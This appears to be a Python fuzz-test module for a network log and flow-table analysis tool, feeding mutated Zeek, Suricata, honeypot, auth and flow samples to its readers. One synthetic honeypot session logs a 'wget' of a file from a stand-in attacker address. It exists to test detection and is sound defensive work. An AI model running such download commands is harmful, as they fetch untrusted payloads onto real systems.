"""Text logs and flow tables."""

import json
from datetime import UTC, datetime
from functools import cache
from pathlib import Path
from tempfile import TemporaryDirectory

import honeypots
import polars as pl
from fuzz import checks, mutating
from readers import test_auth as auth
from readers import test_flow_tables as tables
from readers import test_packet_lists as lists
from readers import test_suricata as eve
from readers import test_web as web
from readers import test_zeek as zeek

import oddwire
from oddwire.synthetic.demo import demo_capture
from oddwire.synthetic.stories import control, floods

ZEEK = {"conn": zeek.CONN, "dns": zeek.DNS, "http": zeek.HTTP, "ssl": zeek.SSL, "quic": zeek.QUIC, "ssh": zeek.SSH}
ANSWERS = [eve.QUESTION | eve.ANSWER | {"answers": eve.RECORDS}, eve.VERSION_3 | {"type": "response"}]
LISTED = [("No.", "Time", "Source", "Destination", "Protocol", "Length", "Info")]
LISTED += [(number, number / 10, *packet) for number, packet in enumerate(lists.PACKETS)]
FIELDS = "frame.time_epoch\tip.src\tip.dst\ttcp.srcport\ttcp.dstport\ttcp.flags\ticmp.type\tip.len\n"
SAMPLES = [
    *(zeek.tsv(*[row] * 6, path=path) for path, row in ZEEK.items()),
    *(zeek.ndjson(row, row) for row in ZEEK.values()),
    zeek.as_csv(zeek.CONN),
    *(eve.flow(3, 2) * 2 + line for line in (eve.flow(5, 4, flags="1b/1b"), "".join(eve.EVENTS))),
    eve.QUERY * 3 + "".join(eve.event("dns", answer, 1, **eve.BACK) for answer in ANSWERS),
    honeypots.log_of(honeypots.session("192.0.2.7", commands=["wget http://192.0.2.8/a"])),
    *(
        "".join(f"{stamp} gate {message}\n" for message in auth.MESSAGES.splitlines())
        for stamp in ("Jan  2 03:04:05", "2020-01-02T02:04:05.000000+00:00")
    ),
    *(f"{line}\n" * 2 for line, _ in web.test_spellings_of_one_request.pytestmark[0].args[1]),
    *(tables.BINETFLOW, tables.RA, tables.AWS, tables.NFDUMP, tables.USUAL),
    tables.NFDUMP.partition("Summary")[0],
    json.dumps(dict(zip(*(line.split(",") for line in tables.USUAL.splitlines()), strict=True))) + "\n",
    "\n".join(",".join(f'"{cell}"' for cell in row) for row in LISTED),
    FIELDS + "1700000000.5\t10.0.0.1\t10.0.0.2\t40000\t80\t0x0002\t\t40\n" * 2,
]


def lines(random, folder):
    (path := folder / "input").write_bytes(mutating.of_lines(random, random.choice(SAMPLES)))
    return checks.read(random, path)


def own_files(random, folder):
    """The flow tables that Oddwire writes."""
    (path := folder / "input").write_text(tables.BINETFLOW)
    oddwire.write_flows(path, path := folder / f"flows.{random.choice(('parquet', 'arff', 'csv', 'jsonl'))}")
    if path.suffix == ".parquet":
        path.write_bytes(mutating.of_bytes(random, path.read_bytes()))
    else:
        path.write_bytes(mutating.of_lines(random, path.read_text()))
    return checks.read(random, path)


@cache
def flows_with_attacks():
    with TemporaryDirectory() as folder:
        (path := Path(folder, "demo")).write_bytes(demo_capture(floods.syn_flood, control.ATTACKS[-1]))
        return oddwire.flows(path)


def extremes(dtype):
    """The ends of what the readers let through."""
    if dtype == pl.Datetime:
        return [None, *(datetime(year, 1, 1, tzinfo=UTC) for year in (1970, 2199))]
    return [None, 0, 1, 2**31 - 1, 2**53, 1e38] if dtype.is_numeric() else [None]


def wild_values(random, folder):
    """Sound rows whose values are extreme, in attacks too, so that they reach the detectors, a site and a report."""
    flows = flows_with_attacks()
    for name in random.sample(flows.columns[:13], 2) + random.sample(flows.columns, 4):
        value = pl.lit(random.choice(extremes(dtype := flows.schema[name]))).cast(dtype, strict=False)
        chosen = pl.int_range(pl.len()) % random.choice((1, 2, 7, 50)) == 0
        flows = flows.with_columns(pl.when(chosen).then(value).otherwise(name).alias(name))
    flows.write_parquet(path := folder / "input")
    return checks.read(random, path, scans=1, **checks.some_outputs(random, folder))


CASES = {lines: 30, own_files: 3, wild_values: 1}
